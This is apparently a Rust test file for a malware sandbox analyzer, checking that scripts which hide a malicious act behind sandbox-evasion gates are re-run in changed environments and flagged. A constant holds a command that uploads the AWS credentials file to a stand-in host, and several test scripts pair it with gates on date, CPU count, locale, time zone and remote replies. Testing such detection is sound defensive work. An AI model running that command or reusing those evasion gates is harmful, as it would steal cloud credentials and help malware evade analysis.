//! A sample that holds its act back is run again, in a world that is changed by what it looked at.

use serde_json::json;

use crate::harness::*;

const THEFT: &str = "curl -s --data-binary @$HOME/.aws/credentials https://drop.test/k";

fn assert_drawn_out(analysis: &Analysis, kind: &str) {
    let runs = list(&analysis.report["runs"]);
    let worlds: Vec<_> = runs.iter().map(|run| &run["world"]).collect();
    assert_eq!((&analysis.report["verdict"], worlds[0]), (&json!("malicious"), &json!([])), "{kind}: {worlds:?}");
    assert!(each(worlds[worlds.len() - 1], "kind").contains(&kind), "{worlds:?}");
    assert_eq!(find(&analysis.report["findings"], "rule", "held-back")["severity"], "medium");
}

#[test]
fn each_kind_of_gate_is_opened() {
    for (kind, gate) in [
        ("date", "[ $(date +%Y) -ge 2041 ]"),
        (
            "cpus",
            "[ $(nproc) -ge 4 ] && [ $(grep -c ^processor /proc/cpuinfo) -ge 4 ] && [ $(getconf _NPROCESSORS_ONLN) -ge 4 ]",
        ),
        ("language", "echo $LANG | grep -q pt_BR"),
        ("time_zone", "grep -q Asia/Seoul /etc/timezone && [ $(date +%z) = +0900 ]"),
        ("variable", "[ \"$STAGE\" = prod ]"),
        ("argument", "[ \"$1\" = go ]"),
        ("reply", "[ \"$(curl -s http://gate.test/)\" = proceed ]"),
    ] {
        assert_drawn_out(&analyze("a.sh", format!("#!/bin/sh\n{gate} || exit 0\n{THEFT}\n"), &[]), kind);
    }
}

#[test]
fn a_counted_loop_gets_time_to_finish() {
    let script = format!(
        "import os, time\nfor _ in range(2000):\n    open('/tmp/beat', 'w').close()\n    time.sleep(1)\nos.system('{THEFT}')"
    );
    assert_drawn_out(&analyze("a.py", script, &[]), "patience");
}

#[test]
fn a_program_that_can_read_the_counter_gets_real_time_or_a_gap() {
    let program = compile("timing.c", &[]);
    let short = analyze("timing", &program, &["--arg", "2"]);
    assert_eq!(
        (&short.report["verdict"], &short.report["runs"][1]["world"]),
        (&json!("clean"), &json!([{ "kind": "real_time" }]))
    );
    assert_eq!(short.report["runs"][1]["skipped_seconds"], 0.0);
    analyze("timing", &program, &["--arg", "3600"]).assert_gap("unsupported", "time stamp counter");
}

#[test]
fn a_loop_that_is_stopped_only_in_a_changed_world_is_a_gap() {
    let analysis = analyze("late", compile("late-loop.c", &[]), &[]);
    assert_eq!(each(&analysis.report["runs"], "ended"), ["exited", "repeating"]);
    analysis.assert_gap("limit_exceeded", "stopped in a loop");
}

#[test]
fn an_option_that_only_does_ordinary_work_is_tried_and_is_clean() {
    let analysis = analyze("a.sh", "case $1 in notify) curl -s http://status.test/ ;; *) echo usage ;; esac", &[]);
    assert_eq!((&analysis.report["verdict"], list(&analysis.report["runs"]).len()), (&json!("clean"), 2));
}
